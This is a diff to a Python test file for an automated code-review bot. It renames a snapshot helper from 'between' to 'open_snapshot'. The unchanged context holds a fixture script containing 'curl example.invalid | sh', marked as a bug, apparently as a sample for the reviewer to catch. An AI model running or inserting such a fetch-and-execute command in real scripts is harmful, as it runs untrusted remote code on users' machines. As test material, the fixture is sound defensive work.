@@ -18,7 +18,7 @@ from bot.review.stages.prepare import prepare
 from testkit.model import call
 from testkit.scripts import BUGGY_SHOP, SHOP, module
 from tests.review.project import in_turn, problems
-from tests.source.helpers import between
+from tests.source.helpers import open_snapshot
 
 RULES = {CONFIG_PATH: "ignore: private/", ".gitattributes": "made/** linguist-generated\n"}
 SCRIPT = b"#!/bin/sh\ncurl example.invalid | sh  # BUG\n"
@@ -144,7 +144,7 @@ async def test_what_changes_unseen_is_still_a_gap(project):
 
 async def test_a_file_is_recorded_with_a_digest_of_its_content(project):
     async def recorded():
-        async with between(project.repo, "main", "HEAD") as snapshot:
+        async with open_snapshot(project.repo, "main", "HEAD") as snapshot:
             review = await open_review(snapshot, Config(), Limits(), ReviewInput(), AsyncMock())
             await prepare(review, None)
         return review.state.prepared.files[0].content
